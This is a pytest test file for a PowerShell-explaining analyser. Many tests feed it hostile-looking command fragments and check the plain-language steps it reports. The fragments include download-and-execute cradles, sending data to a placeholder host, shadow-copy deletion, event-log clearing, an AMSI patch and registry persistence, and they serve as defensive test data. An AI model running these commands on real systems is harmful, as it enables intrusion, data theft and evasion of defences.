"""Steps, as an analyst reads them. No text here is a working attack."""

import pickle

import pytest

from tests.support import CRADLE, encoded_command
from whyflag.behaviours.knowledge import Knowledge, shipped_rules
from whyflag.behaviours.rules import GRAVE
from whyflag.schema import SEVERITIES, Context
from whyflag.settings import Settings
from whyflag.text.languages import read_document

URL = "https://b.example.net/v.dat"
FILE = "C:\\Data\\v.exe"
KNOWLEDGE = Knowledge(Settings())


def examined(text, knowledge=KNOWLEDGE):
    return knowledge.examine(read_document(text, "powershell"), Context())


def told(text):
    return [each.text for each in examined(text).steps]


def test_steps_follow_the_order_of_running_and_the_file_through_a_layer(powershell):
    code = f"function Go($p) {{ Start-Process $p }}\n$to = '{FILE}'\niwr {URL} -OutFile $to\nGo $to"
    result = powershell.explain(encoded_command(code))
    _, download, start = result.steps
    assert (download.text, download.values) == (f"Downloads {URL} to {FILE}", {"url": URL, "path": FILE})
    assert (start.text, start.uses) == (f"Starts {FILE}, the file from step 2", [2])
    assert (start.place.layer, start.place.line, download.place.line) == (0, 1, 3)
    assert code[download.place.start : download.place.end] == f"iwr {URL} -OutFile $to"
    assert {download.behaviour, start.behaviour} <= {each.id for each in result.behaviours}
    assert result.summary == f"Downloads {URL} to {FILE} and starts it, behind one layer of encoding."


def test_another_file_is_not_the_download():
    assert told(f"iwr {URL} -OutFile {FILE}; saps C:\\Data\\w.exe")[1] == "Starts C:\\Data\\w.exe"


def test_a_file_that_is_started_as_text_keeps_its_folder():
    steps = told(f'iwr {URL} -OutFile "$env:TEMP\\v.exe"; iex "$env:TEMP\\v.exe"')
    assert steps[-1] == "Starts $env:temp\\v.exe, the file from step 1"


def test_each_highlight_weighs_for_one_step(powershell):
    weights = [each.weight for each in powershell.explain(f"Get-Service\n{CRADLE}").steps]
    assert (weights[0], sum(weights[1:])) == (0, pytest.approx(1))


@pytest.mark.parametrize(
    ("text", "values"),
    [
        (f"curl.exe -s -o {FILE} {URL}", {"url": URL, "path": FILE}),
        (f"certutil -urlcache -f {URL} {FILE}", {"url": URL, "path": FILE}),
        (f"bitsadmin /transfer j /priority high {URL} {FILE}", {"url": URL, "path": FILE}),
        (f"$h = New-Object -Com Msxml2.XMLHTTP; $h.Open('GET', '{URL}', 0)", {"url": URL}),
        (f"mshta {URL}", {"url": URL}),
        (f"schtasks /create /sc daily /tn Nightly /tr {FILE}", {"task": "Nightly", "command": FILE}),
        (f'sc create Helper binPath= "{FILE}"', {"service": "Helper", "command": FILE}),
        ("reg add HKCU\\Software\\A /v B /d 1 /f", {"key": "HKCU\\Software\\A", "name": "B", "data": "1"}),
        ("net localgroup Administrators guest2 /add", {"account": "guest2", "group": "Administrators"}),
        (f"$s = New-Object Diagnostics.ProcessStartInfo; $s.FileName = '{FILE}'", {"path": FILE}),
        ("$b = New-Object Drawing.Bitmap 1, 1; $b.Save('a.jpg')", {"path": "a.jpg"}),
        ("Stop-Process -Force -Name notepad", {"process": "notepad"}),
        ("New-Object Net.Sockets.TcpClient('198.51.100.7', 25)", {"host": "198.51.100.7", "port": "25"}),
    ],
)
def test_a_step_has_its_values(text, values):
    (step,) = examined(text).steps
    assert values.items() <= step.values.items()
    assert all(each in step.text for each in values.values())


@pytest.mark.parametrize(
    ("text", "opening"),
    [
        ("{}", "Deletes shadow copies"),
        ("Send-Job '{}'", "Holds text that, if run, deletes shadow copies"),
        ("Set-Content a.bat '{}'", "Holds text in a.bat that, if run, deletes shadow copies"),
        ("function Clear-All {{ {} }}", "Has code that, if reached, deletes shadow copies"),
        ("function Clear-All {{ {} }}; Clear-All", "Deletes shadow copies"),
        ("if (1 -eq 2) {{ {} }}", "Has code that, if reached, deletes shadow copies"),
        ('schtasks /create /tn T /tr "{}"', "When what step 1 sets up runs, it deletes shadow copies"),
        ("$a = New-ScheduledTaskAction cmd '/c {}'", "When what step 1 sets up runs, it deletes shadow"),
        ("schtasks /create /tn T /tr calc; {}", "Deletes shadow copies"),
    ],
)
def test_only_what_is_seen_to_run_is_told_as_done(text, opening):
    last = examined(text.format("vssadmin delete shadows")).steps[-1]
    assert (last.text[: len(opening)], bool(last.may_run)) == (opening, opening.startswith("Holds"))


@pytest.mark.parametrize(
    ("text", "ending"),
    [
        (f"iwr {URL} | iex", "what it gets in step 1 as PowerShell code; that code is not in this text"),
        ("Set-Content a.vbs 'MsgBox 1'", "Writes a.vbs; that code is VBScript, which is not read"),
        ("import os\ndef main():\n    del os\n", "and batch files are read"),
    ],
)
def test_what_was_not_read_is_a_step(powershell, text, ending):
    steps = powershell.explain(text, top_k=0).steps
    assert (steps[-1].text[-len(ending) :], steps[-1].is_unread) == (ending, True)
    assert not any("Deletes" in each.text for each in steps)


def test_a_loop_over_addresses_is_one_download_with_them_all():
    urls = [f"https://h{number}.example.net/a" for number in range(5)]
    body = f"iwr $u -OutFile {FILE}; saps {FILE}; break"
    loop = f"foreach ($u in '{'*'.join(urls)}'.Split('*')) {{ try {{ {body} }} catch {{}} }}"
    download, start = examined(loop).steps
    assert [value for name, value in download.values.items() if name.startswith("url")] == urls
    assert (all(each in download.text for each in urls), start.uses) == (True, [1])


def test_trivia_are_folded_and_a_grave_step_among_them_stays():
    chores = "Get-Process; Get-Service; whoami; ipconfig; netstat; systeminfo; net share; Get-Date; net user"
    files = "".join(
        f"Set-Content n{n}.txt 1; Remove-Item o{n}.txt; Copy-Item p{n} q{n}\n" for n in range(100)
    )
    steps = told(f"{chores}\n{files}wevtutil cl Security\n{files}")
    assert len(steps) <= 8
    assert "Clears an event log: wevtutil cl Security" in steps


def test_long_chains_give_few_steps_that_leave_a_worker():
    text = "".join(f"Copy-Item a{n}.exe b{n}.exe; Move-Item b{n}.exe a{n + 1}.exe\n" for n in range(300))
    steps = examined(text).steps
    assert 0 < len(steps) <= 8
    assert pickle.loads(pickle.dumps(steps)) == steps


def test_no_rules_example_loses_its_gravity_or_points_ahead():
    for text in (example for each in shipped_rules()[0] for example in each.rule.must_match[:1]):
        document = examined(text)
        gravest = max((SEVERITIES.index(each.severity) for each in document.steps), default=0)
        for behaviour in document.behaviours:
            assert behaviour.severity not in GRAVE or SEVERITIES.index(behaviour.severity) <= gravest, text
        assert bool(document.gist) >= bool(document.behaviours), text
        assert all(used < number for number, each in enumerate(document.steps, 1) for used in each.uses)


def test_a_teams_rule_is_named_in_its_step_even_under_a_shipped_id(tmp_path):
    rule = "{id: %s, name: %s, description: Ours., severity: high, match: {command: %s}}"
    rules = [
        rule % ("payroll", "Reads the payroll", "get-payroll"),
        rule % ("download-file", "Skips our proxy", "curl"),
    ]
    (tmp_path / "ours.yaml").write_text(f"version: 1\nrules: [{', '.join(rules)}]")
    document = examined(
        f"Get-Payroll -Year 2031; curl.exe -o a {URL}", Knowledge(Settings(rules_dir=tmp_path))
    )
    assert [each.text for each in document.steps] == [
        "Reads the payroll: Get-Payroll -Year 2031",
        f"Skips our proxy: downloads {URL} to a",
    ]


@pytest.mark.parametrize(
    ("text", "last"),
    [
        ('iex "$env:APPDATA\\a.exe"', "Starts $env:appdata\\a.exe"),
        ("saps ($env:temp + 'f.exe')", "Starts ${env:temp}f.exe"),
        ('$f = (gci $env:userprofile)[0].FullName; del "$f\\a.txt"', "Deletes ${f}\\a.txt"),
        ("del (Join-Path $env:temp a.txt)", "Deletes $env:temp\\a.txt"),
        ("if ($a) { $p = 'a.exe' } else { $p = 'b.exe' }; saps $p", "Starts a.exe or b.exe"),
        (
            "$s = New-Object Diagnostics.ProcessStartInfo; $s.FileName = 'a.exe'; $s.Arguments = '-x'\n"
            "[Diagnostics.Process]::Start($s)",
            "Starts a.exe with the arguments -x",
        ),
        ("$u = New-Object Net.Sockets.UdpClient(53, $family)", "Opens a UDP socket on port 53"),
    ],
)
def test_a_value_says_only_what_is_sure(text, last):
    assert told(text)[-1] == last


def test_a_call_into_a_loaded_program_names_its_method_and_the_likely_host():
    load = "$a = [Threading.Thread]::GetDomain().Load([Convert]::FromBase64String($b))\n"
    call = "$a.GetType('A.B').GetMethod('Go').Invoke($null, @([IO.Path]::Combine($d, 'RegAsm.exe'), $c))"
    assert "load-assembly-from-memory" in {each.id for each in examined(load).behaviours}
    assert told(load + call)[-1] == (
        "Calls the method Go of the type A.B in the loaded program, likely to run a payload inside RegAsm.exe"
    )


def test_functions_of_the_windows_api_are_told_with_their_purpose():
    declared = '[DllImport("kernel32.dll")] public static extern bool ReadProcessMemory();'
    (step,) = told(f"Add-Type -Name A -MemberDefinition '{declared}'")
    assert step.endswith("(ReadProcessMemory), with which it can read another process's memory")


def test_an_address_is_named_only_where_unread_code_may_use_it():
    assert told(f"$u = '{URL}'; iex $other")[-1] == f"Also names {URL}, whose use was not followed"
    assert told(f"$u = '{URL}'; del a.txt") == ["Deletes a.txt"]


def test_damaged_encoded_text_is_told_once(powershell):
    steps = powershell.explain(f"[Convert]::FromBase64String('H4sIAAAAAAAAA{'Qx7' * 41}')").steps
    assert sum("cut off or damaged" in each.text for each in steps) == 1


PADDING = "$count = 1\n" * 30
LOAD = "[Reflection.Assembly]::Load([Convert]::FromBase64String($b))\n"


@pytest.mark.parametrize(
    ("text", "said"),
    [
        (f"iwr {URL} -OutFile a.pdf; saps a.pdf", "Opens a.pdf, the file from step 1"),
        ("del ([IO.Path]::GetTempPath() + '\\a.txt')", "Deletes <Temp folder>\\a.txt"),
        ("schtasks /create /tn T /sc minute /mo 5 /tr a.exe", "which runs a.exe every 5 min"),
        (f"$n = whoami; irm {URL} -Method Post -Body $n", f"Sends data, with the output of whoami, to {URL}"),
        ("[IO.File]::WriteAllText('b.dat', (Get-Content a.dat))", "Writes b.dat, with data from a.dat"),
        ("Set-Content a.txt 'Please read this note before you go on.'", 'saying "Please read this note'),
        (f'Set-Content a.vbs \'a = "{URL}" : b = "{URL}2"\'', f"whose text names {URL} and {URL}2"),
        (f"curl -F file=@a.zip {URL}", f"Sends a.zip to {URL}"),
        (f"irm {URL} -Method Delete", f"Asks for {URL} to be deleted"),
        ("del /q a.txt b.txt", "Deletes a.txt, b.txt"),
        ("Get-ChildItem C:\\A | Remove-Item", "Deletes files that it finds in C:\\A"),
        ("tar -xf a.zip -C C:\\A", "Unpacks a.zip into C:\\A"),
        ("schtasks /create /tn T /sc minute /ru bob /tr a.exe", "which runs a.exe as bob every 1 min"),
        ("[IO.File]::WriteAllText([Environment]::GetFolderPath(7) + '\\a.txt', 1)", "in the Startup folder"),
        ("$p = $k::Find($m, 'AmsiScanBuffer'); [Marshal]::Copy($b, 0, $p, 6)", "6 bytes over AmsiScanBuffer"),
        ("Add-Type 'class A { void B() { c.DownloadData(d); } }'", "with which it can download a file"),
        ("$t.GetMethod('CreateServiceA')", "(CreateServiceA), with which it can create or change services"),
        ("$u = 'http' + $s, '://b.example.net/a'; iex $x", "Also names …://b.example.net/a"),
        (
            "==" + "QUJD" * 60,
            "Is one block of 242 characters of data, with no command, and looks like base64 b",
        ),
        (
            "function Get-A { <#\n.SYNOPSIS\nCounts.\n#> param([Alias('n')] $Name = ($b), $Top) [int] $c }",
            'Get-A, which takes -Name -Top, and whose help says "Counts."',
        ),
        ("Set-Clipboard -Value abc", "Puts abc on the clipboard"),
        ("(New-Object Net.HttpListener).Prefixes.Add('http://+:80/')", "Serves web requests at http://+:80/"),
        (LOAD + "[Demo.Tool]::Go('x', $y)", "Calls [Demo.Tool]::Go(x, …)"),
        (LOAD + f"$a.Invoke($null, '{URL[::-1]}')", f"which is {URL} backwards"),
        (
            "iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String($b)))",
            "Decodes text from base64",
        ),
        (f"iex ((iwr {URL}) -replace 'a' | % {{ [char]$_ }})", "that code is not in this text"),
        ("Set-Content a.ps1 $x; iex (Get-Content a.ps1)", "that code could not be worked out"),
        (
            "function Invoke-Mimikatz { 1 }",
            "Defines but does not call Invoke-Mimikatz, whose name fits the rule",
        ),
        (f"{PADDING}Write-Host 'The report is ready'", 'Prints "The report is ready"'),
        ('Set s = CreateObject("WScript.Shell")\nDim a', "WScript.Shell (for starting programs)"),
        (f'Dim a\nSet s = CreateObject("A.B")\na = "{URL}"', f"Also names {URL}"),
        (
            "sp 'HKCU:\\A\\Explorer\\User Shell Folders' -Name Startup -Value C:\\A",
            "Makes C:\\A the Startup folder",
        ),
    ],
)
def test_the_point_of_a_text_is_said(text, said):
    assert said in " ".join(told(text))


@pytest.mark.parametrize(
    ("text", "last"),
    [
        ("Invoke-Command -ComputerName pc2 { del a.txt }", "On pc2, deletes a.txt"),
        ("Invoke-Command -Session $s { del a.txt }", "On another host, deletes a.txt"),
        ("Invoke-Command -ComputerName pc2 { 1 }; del a.txt", "Deletes a.txt"),
        ("psexec \\\\pc2 cmd /c del a.txt", "On pc2, deletes a.txt"),
        ("psexec -s cmd /c del a.txt", "Deletes a.txt"),
        ('wmic /node:pc2 process call create "cmd /c del a.txt"', "On pc2, deletes a.txt"),
        (f'sc config Helper binPath= "{FILE}"', f"Changes the service Helper to run {FILE}"),
        (f"sc \\\\pc2 create Helper binPath= {FILE}", f"Sets the service Helper on \\\\pc2 to run {FILE}"),
        (f"schtasks /change /tn T /tr {FILE}", f"Changes a scheduled task named T to run {FILE}"),
        ("Copy-Item a b; Copy-Item c d -WhatIf", "Copies a to b"),
    ],
)
def test_nothing_is_told_as_done_here_that_is_done_elsewhere_later_or_not_at_all(text, last):
    assert told(text)[-1] == last


@pytest.mark.parametrize(
    "listed",
    ["'{}'.Split('@') | sort {{ Get-Random }}", "'{}'.Split($a + [char]64 + $b)"],
)
def test_a_list_of_addresses_is_known_when_shuffled_or_split_at_a_disguised_mark(listed):
    urls = f"{URL}@{URL}2"
    assert told(f"foreach ($u in {listed.format(urls)}) {{ iwr $u }}") == [f"Fetches {URL}, {URL}2"]


def test_a_decoder_can_start_from_a_variable_that_nothing_set():
    codes = ", ".join(str(ord(each)) for each in URL)
    assert told(f"{codes} | % {{ $u = $u + [char]$_ }}; iwr $u") == [f"Fetches {URL}"]
    assert told("$u = $u + '/a.txt'; iwr $u") == ["Fetches ${u}/a.txt"]


def test_a_redirected_command_is_quoted_once():
    line = "cmd /Q /c whoami 1> \\\\127.0.0.1\\ADMIN$\\__1 2>&1"
    assert [each.count("whoami") for each in told(line)] == [1, 1, 0]
    assert told("net user; net user a") == ["Lists local accounts: net user; net user a"]


def test_a_written_scripts_deeds_follow_its_write_once_and_name_its_file():
    script = "Set-Content C:\\A\\b.ps1 'vssadmin delete shadows'"
    steps = told(f"Set-Content C:\\A\\a.bat 'powershell C:\\A\\b.ps1'\n{script}")
    assert steps[-2:] == [
        "Writes C:\\A\\b.ps1",
        "Holds text in b.ps1 that, if run, deletes shadow copies or backups: vssadmin delete shadows",
    ]
    assert " ".join(steps).count("shadow copies") == 1


def test_a_preparation_is_told_only_if_nothing_finishes_it():
    action = "$a = New-ScheduledTaskAction -Execute a.exe"
    trigger = "$t = New-ScheduledTaskTrigger -Once -RepetitionInterval (New-TimeSpan -Minutes 3)"
    assert told(action) == ["Prepares a task to run a.exe"]
    assert told(f"{action}; {trigger}; Register-ScheduledTask -TaskName T -Action $a -Trigger $t") == [
        "Creates a scheduled task named T, which runs a.exe, every 3 min"
    ]


def test_looks_at_the_host_share_a_step_only_beside_a_graver_one():
    assert len(told("whoami; ipconfig; Get-Process")) == 3
    assert len(told("whoami; ipconfig; Get-Process; wevtutil cl Security")) == 2


def test_an_uncalled_helper_is_not_named_beside_what_is_done():
    assert told("function Get-Name { 1 }; saps a.exe") == ["Starts a.exe"]


@pytest.mark.parametrize(
    ("text", "gist"),
    [
        (
            f"irm {URL} -Method Post -Body a | Set-Content b.txt",
            f"Sends data to {URL} and writes the reply to b.txt",
        ),
        ('powershell -w hidden "iex $x"', "Runs text as PowerShell code (that code could not be worked out)"),
        (
            "Set-Content a.bat 'vssadmin delete shadows'",
            "Writes a.bat, which, if run, deletes shadow copies or backups",
        ),
        (
            "".join(f"iwr {URL}{n} -OutFile a{n}\n" for n in range(5)) + "schtasks /create /tn T /tr b.exe",
            "Creates a scheduled task named T, which runs b.exe",
        ),
        ("Get-Process; iex $x", "Runs text as PowerShell code (that code could not be worked out)"),
    ],
)
def test_the_summary_has_the_point_and_says_what_is_handed_on(text, gist):
    assert gist in examined(text).gist


@pytest.mark.parametrize(("size", "opening"), [(3, "Writes 3 bytes over code"), (300, "Puts machine code")])
def test_a_few_bytes_are_a_patch_and_no_shellcode(size, opening):
    declared = '[DllImport("kernel32")] public static extern int VirtualProtect();'
    marshal = "[Runtime.InteropServices.Marshal]"
    copied = f"{marshal}::Copy($b, 0, $p, {size}); {marshal}::GetDelegateForFunctionPointer($p, $t)"
    steps = told(f"Add-Type -Name A -MemberDefinition '{declared}'; {copied}")
    assert next(each for each in steps if "bytes" in each).startswith(opening)


PADDING = "$a = 1\n" * 30
ALLOC = '[DllImport("kernel32")] public static extern int VirtualAlloc();'


@pytest.mark.parametrize(
    ("text", "step"),
    [
        ("Get-ADUser -Identity bob | Select-Object Office", "Also calls Get-ADUser -Identity bob"),
        ("(New-Object -Com WScript.Network).MapNetworkDrive('B:', 'x')", "Also calls MapNetworkDrive(B:, x)"),
        ("$all | ? { $_ -like '*Acme*' }", "Has tests for text that fits *Acme*"),
        (
            "$p = New-Object Diagnostics.ProcessStartInfo; $p.UserName = 'bob'",
            "Prepares to start a program as bob",
        ),
        (
            "$c = New-Object Net.Sockets.TcpClient('192.0.2.1', 7); $c.GetStream().Write($b, 0, 1)",
            "Sends data over a socket",
        ),
        (
            "$t.DefinePInvokeMethod('GetTickCount', 'kernel32.dll')",
            "Prepares to call the Windows API (GetTickCount)",
        ),
        (
            f"Add-Type -Name A -MemberDefinition '{ALLOC}{ALLOC.replace('VirtualAlloc', 'EnumWindows')}'",
            "Prepares to call the Windows API (EnumWindows),"
            " with which it can have Windows run code at an address",
        ),
        (
            "$p = 'RegAsm.exe'; [Reflection.Assembly]::Load([IO.File]::ReadAllBytes('a.bin'))",
            "Has words in code that was not followed: RegAsm (which loaders often inject into)",
        ),
        ("Rename-Item $folder$file $folder$file.old", "Moves ${folder}… to ${folder}….old"),
    ],
)
def test_a_script_with_few_steps_tells_what_else_it_has(text, step):
    assert step in told(PADDING + text)


@pytest.mark.parametrize(
    "text",
    [
        "# $_ -like '*Acme*'",
        "Write-Host \"x -like '*Acme*'\"",
        "$b -match 'Acme(.+)'",
        "Start-Sleep 1; Get-Date",
    ],
)
def test_comments_quotes_and_plumbing_are_no_leftovers(text):
    assert not [each for each in told(PADDING + text) if each.startswith(("Also calls", "Has tests"))]


def test_items_that_may_be_added_to_an_array_are_not_joined():
    added = "; ".join(f"if (Test-Path {each}) {{ $all += '{each}' }}" for each in ("a.txt", "b.txt"))
    assert "a.txtb.txt" in " ".join(told(f"$all = 'x'; {added}; Remove-Item $all"))
    steps = " ".join(told(f"$all = @(); {added}; $all += 'c.txt'; Remove-Item $all"))
    assert "Deletes" in steps
    assert "b.txtc.txt" not in steps


def test_a_tool_is_named_at_its_function_with_its_parameters():
    steps = told("function Out-EncodedCommand { param($Path) New-Object IO.Compression.DeflateStream }")
    assert steps == [
        "Defines but does not call Out-EncodedCommand, whose name fits the rule"
        ' "Uses a known attack framework". It takes -Path'
    ]


def test_the_summary_has_what_a_run_key_starts():
    key = "HKCU:\\Software\\Microsoft\\Windows\\CurrentVersion\\Run"
    assert FILE in examined(f"New-Item {key}; Set-ItemProperty {key} -Name a -Value {FILE}").gist[0]


@pytest.mark.parametrize(
    ("text", "path"),
    [
        ("gi 'C:\\Data\\Tax form 2.pdf'", "C:\\Data\\Tax form 2.pdf"),
        ('gi "HKCU:\\Software\\Shell Folders"', "HKCU:\\Software\\Shell Folders"),
        ("iex 'C:\\Data\\v.exe one two'", FILE),
        ("echo 'see C:\\Data for more'", "C:\\Data"),
    ],
)
def test_a_quoted_path_keeps_the_spaces_in_its_last_name(text, path):
    assert [each.value for each in examined(text).other_indicators] == [path]


def test_a_loop_over_such_an_array_gets_its_items():
    text = f"$all = @(); if (Test-Path a) {{ $all += 'a' }}; $all += '{URL}'; $all | % {{ irm ($_ + '?b') }}"
    assert told(text) == [f"Fetches …?b or {URL}?b"]


@pytest.mark.parametrize(
    ("text", "step"),
    [
        (
            f'powershell "iwr {URL} -OutFile C:\\Data\\a${{n}}Bc.txt"',
            f"Downloads {URL} to C:\\Data\\a…Bc.txt",
        ),
        ('iex "irm http://${n}:8080/a"', "Fetches http://…:8080/a"),
        ('iex "ri `"C:\\Data\\${n}Bc.txt`""', "Deletes C:\\Data\\…Bc.txt"),
        (f'irm {URL} | Out-File "a$n.ps1"; powershell "a$n.ps1"', "Starts a….ps1"),
    ],
)
def test_an_unknown_part_is_shown_and_keeps_what_follows_it(text, step):
    assert any(each.startswith(step) for each in told(f"$n = Get-Random; {text}"))


def test_a_grave_disguise_leaves_room_for_the_words_behind_it():
    text = f"{PADDING}$a = 'VirtualAlloc'; & ($PSHome[21] + $PSHome[30] + 'x') $b"
    assert "Has words in code that was not followed: VirtualAlloc (for running machine code)" in told(text)


def test_a_registry_value_names_the_file_that_fills_it():
    (step,) = told("$b = Get-Content a.txt; Set-ItemProperty HKCU:\\Software\\A -Name n -Value $b")
    assert step.endswith("with data from a.txt")


@pytest.mark.parametrize(
    ("text", "urls"),
    [
        (f"'f%28%27{URL}%27%29%3B%22{URL}2%22%3B'", [URL, f"{URL}2"]),
        (f"'{URL}?q=%27a%27'", [f"{URL}?q=%27a%27"]),
    ],
)
def test_an_encoded_quote_ends_only_a_url_that_one_opens(text, urls):
    assert [each.value for each in examined(text).indicators] == urls


def test_a_start_that_is_seen_leaves_out_the_guesses_at_it():
    folder = "$to = [Environment]::GetFolderPath('Desktop')"
    steps = told(f'{folder}; Start-BitsTransfer -Source {URL} -Destination "$to\\v.exe"; ii "$to\\v.exe"')
    assert steps[1:] == ["Starts <Desktop folder>\\v.exe, the file from step 1"]


def test_what_is_run_is_the_latest_reply_that_goes_into_it():
    text = f"$key = irm {URL}; $code = irm {URL}2; $known = $key.Trim(); iex ($code.Trim() -replace $known)"
    assert "what it gets in step 2" in told(text)[-1]


@pytest.mark.parametrize(("start", "shown"), [("Data", "…Data"), ("C:\\Data", "C:\\Data")])
def test_a_path_with_no_root_in_an_unread_script_is_shown_as_a_piece(start, shown):
    script = f'Set s = CreateObject("WScript.Shell")\nb = "{start}\\b.bat"\ns.Run a & b, 0'
    assert f"starts {shown}\\b.bat" in " ".join(told(f"Set-Content C:\\Data\\a.vbs '{script}'"))
